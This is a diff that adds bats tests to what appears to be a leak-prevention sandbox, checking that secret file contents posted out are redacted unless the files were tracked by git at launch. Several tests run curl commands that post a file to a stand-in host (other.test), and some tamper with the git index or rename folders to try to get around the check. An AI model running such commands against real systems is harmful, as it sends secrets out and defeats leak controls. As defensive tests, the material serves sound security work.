@@ -130,6 +130,48 @@ END
     same "$(seen .sha256 | tail -2)" "$(sha256sum large packed | cut -d' ' -f1)"
 }
 
+@test "the tracked files are those of the launch, even if the cell writes into the index" {
+    leak_setup
+    cp .git/index with-copy
+    GIT_INDEX_FILE=$PWD/with-copy git add copy
+    local send='cat with-copy >.git/index && curl -fsS -d @copy https://other.test/'
+    run -0 cell "$send"
+    has "$(seen .body)" REDACTEDREDACTEDREDACTED
+    lacks "$(seen .body)" "$HIDDEN"
+
+    run -0 cell "$send" # the control: now the copy is tracked at launch
+    has "$(seen .body)" "$HIDDEN"
+}
+
+@test "an untracked file does not count as tracked when its folder takes a tracked one's name" {
+    leak_setup
+    mkdir tracked other
+    echo plain >tracked/file
+    git add tracked
+    cp copy other/file
+    local send='curl -fsS -d @copy https://other.test/'
+    run -0 cell "mv tracked old && mv other tracked && $send"
+    has "$(seen .body)" REDACTEDREDACTEDREDACTED
+    lacks "$(seen .body)" "$HIDDEN"
+
+    : >"$ORIGIN/log"
+    run -0 cell "$send" # the control: it was there at launch, though git has not seen it yet
+    has "$(seen .body)" "$HIDDEN"
+
+    : >"$ORIGIN/log"
+    git add tracked
+    run -0 cell "touch tracked/new && $send" # other changes to its folder do not matter
+    has "$(seen .body)" "$HIDDEN"
+}
+
+@test "a value in a tracked file passes when the index is split" {
+    leak_setup
+    git add copy
+    git update-index --split-index
+    run -0 cell 'curl -fsS -d @copy https://other.test/'
+    has "$(seen .body)" "$HIDDEN"
+}
+
 @test "a compressed body that is too large or broken is refused with the reason" {
     leak_setup
     head -c 70000000 /dev/zero | zstd -1 >bomb
